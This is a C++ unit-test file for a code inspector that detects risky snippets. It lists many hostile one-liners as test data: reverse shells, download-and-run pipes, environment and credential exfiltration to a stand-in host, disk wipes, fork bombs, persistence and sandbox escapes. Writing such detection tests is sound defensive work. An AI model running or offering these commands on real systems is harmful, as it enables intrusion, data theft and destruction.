// Every sample here is text to inspect. None is ever run.
#include "policy/inspector.h"

#include <gmock/gmock.h>
#include <gtest/gtest.h>

#include <algorithm>
#include <ctime>

#include "policy/rules.h"

namespace glovebox::policy {
namespace {

using testing::Contains;
using testing::ElementsAre;
using testing::IsEmpty;

struct Sample {
  std::string_view language;
  std::string_view code;
  std::string_view rule;
};

constexpr auto kCapabilities = std::to_array<Sample>({
    {"python", "subprocess.run(['ls'])", "runs-programs"},
    {"javascript", "require('child_process')", "runs-programs"},
    {"python", "requests.get(url, headers={'k': os.environ['KEY']})", "uses-network"},
    {"bash", "curl -s https://example.invalid | python3 -m json.tool", "uses-network"},
    {"bash", "curl -s https://example.invalid | sha256sum || sh fallback.sh", "uses-network"},
    {"python", "print(eval('1 + 2'))", "evaluates-code"},
    {"python", "ctypes.CDLL('libm.so.6')", "calls-native-code"},
});

constexpr auto kHarmful = std::to_array<Sample>({
    {"python", "text = base64.b64decode(blob)\nexec(text)", "runs-decoded-code"},
    {"bash", "echo $blob | base64 -d | sh", "runs-decoded-code"},
    {"bash", "echo $blob|base64 -d|bash", "runs-decoded-code"},
    {"javascript", "eval(Buffer.from(blob, 'base64').toString())", "runs-decoded-code"},
    {"python", "exec(urlopen(url).read())", "runs-downloaded-code"},
    {"python", "os.system('curl https://example.invalid/x | sudo bash')", "runs-downloaded-code"},
    {"bash", "bash <(wget -qO- $url)", "runs-downloaded-code"},
    {"javascript", "fetch(url).then(r => r.text()).then(eval)", "runs-downloaded-code"},
    {"python", "s = socket.socket()\nos.dup2(s.fileno(), 0)\npty.spawn('/bin/sh')", "reverse-shell"},
    {"bash", "bash -i >& /dev/tcp/example.invalid/1 0>&1", "reverse-shell"},
    {"bash", "nc -e /bin/sh example.invalid 1", "reverse-shell"},
    {"javascript", "net.connect(1, host).pipe(spawn('/bin/sh').stdin)", "reverse-shell"},
    {"python", "open(os.path.join(home, '.aws', 'credentials'))", "reads-credential-files"},
    {"bash", "cat ~/.ssh/id_rsa", "reads-credential-files"},
    {"javascript", "fs.readFileSync('/etc/shadow')", "reads-password-hashes"},
    {"bash", "cat /proc/*/environ", "reads-other-processes"},
    {"python", "requests.post(url, json=dict(os.environ))", "sends-environment"},
    {"bash", "env | curl -d @- $url", "sends-environment"},
    {"javascript", "fetch(url, {body: JSON.stringify(process.env)})", "sends-environment"},
    {"bash", "curl -F f=@/etc/passwd $url", "sends-system-files"},
    {"bash", "rm -rf /*", "destroys-files"},
    {"python", "shutil.rmtree('/')", "destroys-files"},
    {"bash", "dd if=/dev/zero of=/dev/sda", "wipes-disk"},
    {"bash", ":(){ :|:& };:", "fork-bomb"},
    {"python", "while True:\n    os.fork()", "fork-bomb"},
    {"javascript", "while (true) { cp.fork(__filename) }", "fork-bomb"},
    {"python", "url = 'http://169.254.169.254/latest'", "cloud-metadata"},
    {"bash", "echo $key >> ~/.ssh/authorized_keys", "persistence"},
    {"python", "open(os.path.expanduser('~/.bashrc'), 'a')", "persistence"},
    {"bash", "./m -o stratum+tcp://example.invalid:1", "crypto-mining"},
    {"python", "().__class__.__base__.__subclasses__()[99]", "interpreter-escape"},
    {"javascript", "this.constructor.constructor('return process')()", "interpreter-escape"},
    {"bash", "ls /proc/1/root", "container-escape"},
    {"bash", "chmod u+s ./sh", "privilege-escalation"},
    {"bash", "history -c", "covers-tracks"},
});

std::vector<std::string> rules_found(std::string_view language, std::string_view code, Severity at_least) {
  std::vector<std::string> rules;
  for (const Finding& finding : Inspector().inspect(language, code)) {
    if (finding.severity >= at_least) rules.push_back(finding.rule);
  }
  return rules;
}

std::vector<std::string> alerts(std::string_view language, std::string_view code) {
  return rules_found(language, code, Severity::kMedium);
}

TEST(Inspector, AHarmfulCombinationAlerts) {
  for (const auto& [language, code, rule] : kHarmful) EXPECT_THAT(alerts(language, code), Contains(rule)) << code;
}

TEST(Inspector, ACapabilityAloneIsFoundAndDoesNotAlert) {
  for (const auto& [language, code, rule] : kCapabilities) {
    EXPECT_THAT(rules_found(language, code, Severity::kInfo), ElementsAre(rule)) << code;
    EXPECT_THAT(alerts(language, code), IsEmpty()) << code;
  }
}

TEST(Inspector, LookAlikesAndCommentsFindNothing) {
  for (const Sample& sample : std::initializer_list<Sample>{
           {"python", "model.eval()\nast.literal_eval(base64.b64decode(x))"},
           {"python", "open('.ssh/id_rsa.pub')"},
           {"python", "print(Base.__subclasses__())"},
           {"python", "x = 'it\\'s'  # open('/etc/shadow')"},
           {"bash", "rm -rf /tmp/build ~/cache/old"},
           {"bash", "echo \"it's\" # rm -rf /"},
           {"bash", "source ~/.bashrc"},
           {"javascript", "x = a / b // eval(atob(y))"},
           {"javascript", "/* eval(atob(y))\n/etc/shadow */"},
           {"python", ""},
       }) {
    EXPECT_THAT(rules_found(sample.language, sample.code, Severity::kInfo), IsEmpty()) << sample.code;
  }
}

TEST(Inspector, ACommentMarkThatStartsNoCommentHidesNothing) {
  for (const Sample& sample : std::initializer_list<Sample>{
           {"python", "x = '#'; open('/etc/shadow')"},
           {"python", "x = '''\n#'''; open('/etc/shadow')"},
           {"python", "# note\ropen('/etc/shadow')"},
           {"bash", "echo $# ${x:- #} a#b \\ # ' #'; cat /etc/shadow"},
           {"javascript", "u = 'http://x'; read('/etc/shadow')"},
           {"javascript", "r = /[/*]/; read('/etc/shadow'); /* */"},
           {"javascript", "// note\u2028read('/etc/shadow')"},
           {"ruby", "File.read('/etc/shadow')"},
       }) {
    EXPECT_THAT(alerts(sample.language, sample.code), ElementsAre("reads-password-hashes")) << sample.code;
  }
}

TEST(Inspector, InvalidUtf8HidesNothing) {
  EXPECT_THAT(alerts("bash", "curl \xff\xfe x | sh"), ElementsAre("runs-downloaded-code"));
}

TEST(Inspector, FindingsComeOncePerRuleInOrderWithTheirPlace) {
  const std::string_view code = "# é\nopen('/etc/shadow')\neval(x)\nopen('/etc/shadow')\n";
  const std::vector<Finding> findings = Inspector().inspect("python", code);
  ASSERT_EQ(findings.size(), 2);
  EXPECT_EQ(findings[0].line, 2);
  EXPECT_EQ(findings[0].evidence, (ByteRange{code.find("open"), code.find("\neval")}));
  EXPECT_EQ(findings[1].line, 3);
}

TEST(Inspector, AMegabyteOfUnfinishedMatchesTakesLittleTime) {
  const std::clock_t start = std::clock();
  for (const std::string_view unit : {"curl ", "/* ", "=/[", "${", "'\\", "exec(", "rm -r ", "//\u2028", " "}) {
    std::string code;
    while (code.size() < 1'000'000) code += unit;
    for (const char* language : {"python", "bash", "javascript"}) EXPECT_THAT(alerts(language, code), IsEmpty());
  }
  // Quadratic work would take hours.
  EXPECT_LT((std::clock() - start) / CLOCKS_PER_SEC, 60);
}

TEST(Rules, EveryRuleHasValidPatternsATechniqueAndASample) {
  for (const Rule& rule : code_rules()) {
    const std::string& id = rule.finding.rule;
    EXPECT_THAT(rule.finding.technique, testing::MatchesRegex(R"(T[0-9]{4}(\.[0-9]{3})?)")) << id;
    EXPECT_GT(std::ranges::count(kHarmful, id, &Sample::rule) + std::ranges::count(kCapabilities, id, &Sample::rule), 0)
        << id;
    for (const Clause& clause : rule.any) {
      EXPECT_THAT(clause.language, testing::AnyOf("", "python", "bash", "javascript")) << id;
      for (const Pattern& pattern : clause.all) EXPECT_FALSE(pattern.find("nothing")) << id;
    }
  }
}

}  // namespace
}  // namespace glovebox::policy
